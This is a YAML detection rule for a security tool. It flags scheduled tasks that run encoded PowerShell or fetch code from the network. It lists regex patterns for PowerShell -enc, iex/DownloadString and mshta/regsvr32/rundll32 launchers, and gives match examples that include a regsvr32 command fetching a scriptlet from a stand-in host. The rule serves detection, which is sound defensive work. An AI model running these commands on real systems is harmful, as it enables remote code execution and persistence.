title: Task definition runs encoded or fetched code
id: '4030ef62-aa10-5ed2-b066-ff0c91bb4ac6'
status: experimental
description: The command holds its code in encoded form or fetches it from the network, so that no script is left on disk.
author: Probative
tags:
  - attack.persistence
  - attack.t1053.005
  - attack.t1059.001
logsource:
  product: probative
  category: scheduled_task
detection:
  selection:
    - Command|re|i: '\b(powershell|pwsh)\b.*\s[-/]e[a-z]*\s+"?[a-z0-9+/]{40}'
    - Command|re|i: '\b(iex|invoke-expression)\b.*(frombase64string|downloadstring)|(frombase64string|downloadstring).*\b(iex|invoke-expression)\b'
    - Command|re|i: '\bmshta(\.exe)?"?\s+"?(https?:|javascript:|about:)|\bregsvr32\b.*[-/]i:\s*"?https?:|\brundll32(\.exe)?"?\s+"?javascript:'
  condition: selection
falsepositives:
  - A management agent that passes its script encoded
level: high
narrative: 'The task {Name} is set to run {Command}.'
examples:
  match:
    - Artifact: scheduled_task
      Name: '\Sync'
      Command: powershell.exe
      Arguments: '-w hidden -enc VwByAGkAdABlAC0ASABvAHMAdAAgAGUAeABhAG0AcABsAGUA'
    - Artifact: task_cache
      Name: '\Sync'
      Command: 'regsvr32 /s /i:https://a.example/x.sct scrobj.dll'
  no_match:
    - Artifact: scheduled_task
      Name: '\Report'
      Command: powershell.exe
      Arguments: '-ExecutionPolicy Bypass -File C:\IT\report.ps1'
